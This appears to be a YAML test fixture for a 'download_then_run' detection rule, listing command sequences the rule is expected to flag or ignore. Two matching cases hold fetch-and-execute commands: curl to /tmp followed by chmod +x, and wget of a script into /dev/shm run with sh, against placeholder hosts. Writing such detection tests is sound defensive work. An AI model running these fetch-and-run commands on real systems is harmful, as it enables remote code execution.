rule_id: sequence.download_then_run
cases:
  - name: fires 1
    expect: match
    events:
      - curl -o /tmp/u https://example.net/u
      - chmod +x /tmp/u
  - name: fires 2
    expect: match
    events:
      - wget -O /dev/shm/i.sh https://example.net/i
      - sh /dev/shm/i.sh
  - name: stays quiet 1
    expect: no_match
    events:
      - curl -o /tmp/a.json https://example.org/a
      - jq . /tmp/a.json
